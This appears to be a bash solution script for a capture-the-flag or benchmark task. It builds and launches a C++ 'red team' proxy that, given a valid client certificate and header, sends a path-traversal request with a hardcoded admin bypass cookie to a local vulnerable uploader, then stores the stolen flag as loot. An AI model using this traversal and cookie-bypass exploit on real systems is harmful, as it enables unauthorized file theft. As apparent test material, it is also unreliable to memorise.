#!/bin/bash
set -e
cd /home/user
cat > server.cpp <<'E'
#include <arpa/inet.h>
#include <fcntl.h>
#include <openssl/pem.h>
#include <openssl/x509_vfy.h>
#include <signal.h>
#include <sys/stat.h>
#include <unistd.h>
#include <map>
#include <mutex>
#include <sstream>
#include <string>
#include <thread>
using std::string;

static sockaddr_in loopback(int port) {
    sockaddr_in a{}; a.sin_family = AF_INET; a.sin_port = htons(port); a.sin_addr.s_addr = htonl(INADDR_LOOPBACK);
    return a;
}
static void set_timeout(int fd) { timeval t{5, 0}; setsockopt(fd, SOL_SOCKET, SO_RCVTIMEO, &t, sizeof t); }
static bool put(int fd, const string &s) {
    for (size_t o = 0; o < s.size();) { ssize_t n = write(fd, s.data() + o, s.size() - o); if (n <= 0) return false; o += n; }
    return true;
}
struct Message { string first, body; std::map<string, string> headers; };
static bool receive(int fd, Message &m) {
    auto more = [&] { char b[4096]; ssize_t n = read(fd, b, sizeof b); if (n > 0) m.body.append(b, n); return n > 0 && m.body.size() < (1 << 20); };
    size_t end;
    while ((end = m.body.find("\r\n\r\n")) == string::npos) if (!more()) return false;
    std::istringstream head(m.body.substr(0, end));
    m.body.erase(0, end + 4);
    getline(head, m.first);
    for (string l; getline(head, l);) {
        size_t c = l.find(':');
        if (c == string::npos) continue;
        string k = l.substr(0, c), v = l.substr(c + 1);
        for (char &ch : k) ch = tolower(ch);
        v.erase(0, v.find_first_not_of(" \t")); v.erase(v.find_last_not_of(" \t\r") + 1);
        m.headers[k] = v;
    }
    if (m.headers["expect"] == "100-continue") put(fd, "HTTP/1.1 100 Continue\r\n\r\n");
    size_t len = strtoul(m.headers["content-length"].c_str(), nullptr, 10);
    while (m.body.size() < len) if (!more()) return false;
    m.body.resize(len);
    return true;
}
static bool valid_cert(const string &pem) {
    BIO *bio = BIO_new_mem_buf(pem.data(), pem.size());
    X509 *leaf = PEM_read_bio_X509(bio, nullptr, nullptr, nullptr);
    STACK_OF(X509) *chain = sk_X509_new_null();
    while (X509 *c = PEM_read_bio_X509(bio, nullptr, nullptr, nullptr)) sk_X509_push(chain, c);
    X509_STORE *store = X509_STORE_new();
    X509_STORE_CTX *ctx = X509_STORE_CTX_new();
    bool ok = leaf && X509_STORE_load_locations(store, "/home/user/ca.pem", nullptr) == 1 &&
              X509_STORE_CTX_init(ctx, store, leaf, chain) == 1 && X509_verify_cert(ctx) == 1;
    X509_STORE_CTX_free(ctx); X509_STORE_free(store); sk_X509_pop_free(chain, X509_free); X509_free(leaf); BIO_free(bio);
    return ok;
}
static bool fetch_flag(string &flag) {
    int s = socket(AF_INET, SOCK_STREAM, 0);
    set_timeout(s);
    sockaddr_in a = loopback(8081);
    Message m;
    bool ok = !connect(s, (sockaddr *)&a, sizeof a) &&
        put(s, "GET /download?file=../../home/user/flag.txt HTTP/1.1\r\nHost: 127.0.0.1:8081\r\n"
               "Cookie: AdminSession=S3cr3tByp4ssM4st3r\r\nConnection: close\r\n\r\n") &&
        receive(s, m) && m.first.find(" 200") != string::npos;
    close(s);
    flag = m.body;
    return ok;
}
static bool save_loot(const string &flag) {
    static std::mutex mu;
    std::lock_guard<std::mutex> lock(mu);
    unlink("/home/user/loot.txt");
    int fd = open("/home/user/loot.txt", O_WRONLY | O_CREAT | O_EXCL, 0400);
    if (fd < 0) return false;
    bool ok = !fchmod(fd, 0400) && put(fd, flag);
    return !close(fd) && ok;
}
static void handle(int fd) {
    set_timeout(fd);
    Message m;
    string status, flag, body;
    if (!receive(fd, m)) status = "400 Bad Request";
    else if (m.first.rfind("POST /exploit ", 0)) status = "404 Not Found";
    else if (m.headers["x-proxy-auth"] != "RedTeamOps-2024") status = "403 Forbidden";
    else if (!valid_cert(m.body)) status = "401 Unauthorized";
    else if (!fetch_flag(flag)) status = "502 Bad Gateway";
    else if (!save_loot(flag)) status = "500 Internal Server Error";
    else status = "200 OK", body = flag;
    put(fd, "HTTP/1.1 " + status + "\r\nContent-Type: text/plain\r\nConnection: close\r\nContent-Length: " + std::to_string(body.size()) + "\r\n\r\n" + body);
    close(fd);
}
int main() {
    signal(SIGPIPE, SIG_IGN);
    int s = socket(AF_INET, SOCK_STREAM, 0), on = 1;
    setsockopt(s, SOL_SOCKET, SO_REUSEADDR, &on, sizeof on);
    sockaddr_in a = loopback(9090);
    if (bind(s, (sockaddr *)&a, sizeof a) || listen(s, 64)) { perror("listen"); return 1; }
    for (;;) { int c = accept(s, nullptr, nullptr); if (c >= 0) std::thread(handle, c).detach(); }
}
E
g++ -O1 -pthread server.cpp -o server -lssl -lcrypto
cd /app   # the target resolves uploads/ against its working directory
nohup /app/vuln_uploader > /tmp/vuln_uploader.log 2>&1 &
nohup /home/user/server > /tmp/proxy.log 2>&1 &
for p in 1F91 2382; do for i in $(seq 50); do grep -q ":$p 00000000:0000 0A" /proc/net/tcp && break; sleep 0.2; done; done
